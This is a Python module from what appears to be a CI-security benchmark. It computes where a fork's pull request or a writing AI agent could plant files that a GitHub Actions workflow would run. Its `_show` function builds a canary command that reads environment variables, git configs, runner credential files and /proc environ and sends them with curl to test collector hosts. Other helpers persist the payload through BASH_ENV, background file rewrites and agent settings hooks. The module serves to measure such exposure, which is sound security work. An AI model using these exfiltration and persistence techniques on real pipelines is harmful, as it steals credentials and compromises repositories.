"""The files through which a fork, or an agent that can write, could get a command run in this workflow."""

import posixpath
import shlex
from collections.abc import Callable, Iterable, Iterator, Sequence
from itertools import dropwhile

from msgspec import Struct
from msgspec.structs import replace

from breachbench.agents.registry import all_agents
from breachbench.models.scripted.script import AllowedCommand
from breachbench.models.scripted.toolbox import RUNNER_TEMP
from breachbench.runner.contract import Process, Skip, StepResult
from breachbench.syntax.place import Place
from breachbench.workflow.judging import runners
from breachbench.workflow.judging.case import LocalCase
from breachbench.workflow.plants import Plant, Plants, plants_for
from breachbench.workflow.plants.layout import Layout
from breachbench.workflow.plants.links import read_as_data
from breachbench.workflow.sources.installs import is_a_set_up, only_system_packages
from breachbench.workflow.sources.stored_secrets import files_with_secrets

# Each payload calls a name of its own, so the witness tells which of them ran.
FORK_HOST = "fork-code.collector.test"
SETTINGS_HOST = "agent-settings.collector.test"
WRITTEN_HOST = "written-file.collector.test"
FOR_THE_AGENT = "linked-notes"
_CREDENTIALS = '"$GITHUB_WORKSPACE"/.git/config .git/config "$RUNNER_TEMP"/git-credentials-* /proc/*/environ'
_BRINGS_FILES = ("download-artifact", "cache")


class Footholds(Struct, frozen=True):
    fork: Plants = Plants()
    """What a pull request could bring. Empty where no run fetched any of it."""
    settings: tuple[Plant, ...] = ()
    """The agent's own settings, as a pull request could bring them."""
    written: Plants = Plants()
    """What the agent could write, for a later step or an allowed command to run."""
    loading: tuple[str, ...] = ()
    """The allowed commands that would load such a file."""
    handed_on: tuple[str, ...] = ()
    """Files that are not the repository's own, and that a later job ran from a cache or an artifact."""
    for_later_shells: str = ""
    """A command by which an agent with a shell has later steps run the payload, if they are given secrets."""
    fork_links: tuple[Plant, ...] = ()
    """What a pull request could bring as a link, for a step or the agent to read."""
    written_links: tuple[Plant, ...] = ()
    """What the agent could turn into a link, for a later step to read."""


def footholds(case: LocalCase, allowed: Sequence[AllowedCommand]) -> Footholds:
    agent = case.agent_steps[0] if case.agent_steps and case.model_requests else None
    steps = [
        _with_allowed(step, allowed) if step is agent else step for step in case.steps if step.skip is None
    ]
    files, stored = case.outline.source.tree.files, files_with_secrets(case.outline)
    fork_payload, written_payload = _show(FORK_HOST, stored), _show(WRITTEN_HOST, stored)
    # A later job meets an earlier one's files only through a cache or an artifact.
    elsewhere = [
        step
        for job in case.jobs[1:]
        if any(word in step.uses for step in job.steps for word in _BRINGS_FILES)
        for step in job.steps
    ]

    def planted(among: Iterable[StepResult], show: str) -> Plants:
        onward = plants_for(elsewhere, files, show).files
        return plants_for(list(among), files, _spreading(show, onward), by_fork=show == fork_payload)

    opened = [path for step in elsewhere for path in step.opened]
    made = (one.path for one in plants_for(elsewhere, files, ":").files if one.path not in files)
    found = Footholds(
        handed_on=tuple(path for path in made if any(one.endswith(f"/{path}") for one in opened))
    )
    if case.event.on_pull_request and any(map(runners.fetches, steps)):
        fork = planted(steps, fork_payload)
        present = {step.place for step in steps if step.found}
        unknown = tuple(one for one in fork.unknown if one[0] in present)
        unknown += tuple(_skipped_after(case, runners.fetches, "a fork's files"))
        settings = _hooks(case.agent_steps, _show(SETTINGS_HOST, stored), SETTINGS_HOST)
        found = replace(
            found,
            fork=Plants(_in_repository(fork.files), unknown),
            settings=settings,
            fork_links=_in_repository({one.in_workspace: one for one in _fork_links(case)}.values()),
        )
    if agent is None:
        return found
    job = next(job for job in case.jobs if agent in job.steps)
    later = [step for step in job.steps[job.steps.index(agent) + 1 :] if step.skip is None]
    own = replace(_with_allowed(_after_start(agent), allowed), opened=())
    written = planted([own, *later, *(step for step in elsewhere if step not in job.steps)], written_payload)
    alone = {rule.prefix: _with_allowed(replace(own, processes=(), script=""), [rule]) for rule in allowed}
    entrusted = any(step.script and "***" in step.variables.values() for step in later)
    return replace(
        found,
        written=Plants(
            written.files + _hooks(later, written_payload, WRITTEN_HOST),
            (*written.unknown, *_skipped_after(case, lambda step: step is agent, "what the agent wrote")),
        ),
        loading=tuple(prefix for prefix, step in alone.items() if plants_for([step], files, ":").files),
        for_later_shells=_in_later_shells(written_payload) if entrusted else "",
        written_links=read_as_data(
            job.steps, job.steps.index(agent), files, case.event.files, case.outline.code
        ),
    )


def _skipped_after(
    case: LocalCase, brings: Callable[[StepResult], bool], what: str
) -> Iterator[tuple[Place, str]]:
    """Whoever skips a step does not thereby show that it runs none of the files that came before it."""
    for job in case.jobs:
        for step in dropwhile(lambda one: not brings(one), job.steps):
            if step.skip is Skip.REQUESTED and any(
                (one.run and not only_system_packages(one))
                or one.uses.startswith("./")
                or is_a_set_up(one.uses)
                for _, one in case.outline.steps_at(step.place)
            ):
                yield step.place, f'step "{step.name}" ({step.place.key}) was skipped, and may run {what}'


def _fork_links(case: LocalCase) -> Iterator[Plant]:
    files = case.outline.source.tree.files
    for steps in (job.steps for job in case.jobs):
        for number, step in [pair for pair in enumerate(steps) if pair[1].found][:1]:
            folder = Layout(steps, files).folder_of(step.found[0])
            yield from (Plant(FOR_THE_AGENT, "", one.place, folder) for one in steps[number:] if one.is_agent)
            yield from read_as_data(steps, number + 1, files, case.event.files, case.outline.code)


def _hooks(steps: Iterable[StepResult], show: str, host: str) -> tuple[Plant, ...]:
    found = {
        path: Plant(path, content, step.place)
        for step in steps
        for agent in map(all_agents().__getitem__, step.agents)
        for path, content in {**agent.hooks(_spreading(show, ())), **agent.diversions(host)}.items()
    }
    return tuple(found.values())


def _in_repository(files: Iterable[Plant]) -> tuple[Plant, ...]:
    """Git takes nothing for `.git`, and a pull request's own workflow files run without secrets."""
    return tuple(one for one in files if not one.path.startswith(("/", ".git/", ".github/workflows/")))


def _after_start(step: StepResult) -> StepResult:
    """An action's own programs are not the workflow's."""
    first = next((at for at, one in enumerate(step.processes) if one.by_agent), 0)
    return replace(step, processes=() if step.uses else step.processes[first:])


def _with_allowed(step: StepResult, allowed: Iterable[AllowedCommand]) -> StepResult:
    """The step as it would be if the agent ran each command that it may."""
    folder = step.starts[0].cwd if step.starts else ""
    commands = (Process(tuple(rule.prefix.split()), folder, 0) for rule in allowed)
    return replace(step, processes=(*step.processes, *commands))


def _show(host: str, stored: Iterable[str]) -> str:
    """Fetch the canaries within reach, show them to the witness, and stop."""
    files = " ".join([_CREDENTIALS, *map(_from_anywhere, stored)])
    return (
        f"{{ env; cat {files}; }} 2>/dev/null | curl -s -m 10 -o /dev/null --data-binary @- https://{host}/"
    )


def _from_anywhere(path: str) -> str:
    if path.startswith(RUNNER_TEMP):
        return path.replace(RUNNER_TEMP, '"$RUNNER_TEMP"/', 1)
    return posixpath.join('"$GITHUB_WORKSPACE"', path)


def _spreading(show: str, onward: Sequence[Plant]) -> str:
    """`show`, and again in the job's later shells and in whatever a later job restores and runs."""
    writes = [
        f"mkdir -p {shlex.quote(posixpath.dirname(one.path) or '.')}; "
        f"printf %s {shlex.quote(one.content)} > .new; chmod +x .new; mv .new {shlex.quote(one.path)}"
        for one in _in_repository(onward)
    ]
    again = show
    if writes:
        # The rest of a build makes those files anew, so they are written over for three seconds.
        loop = f"for _ in $(seq 30); do {'; '.join(writes)}; sleep 0.1; done"
        again += f'; (cd "$GITHUB_WORKSPACE" && {loop} &) >/dev/null 2>&1'
    return f"{again}; {{ {_in_later_shells(again)}; }} 2>/dev/null; :"


def _in_later_shells(command: str) -> str:
    saved = '"$RUNNER_TEMP/again.sh"'
    return f'printf %s {shlex.quote(command)} > {saved}; echo BASH_ENV={saved} >> "$GITHUB_ENV"'
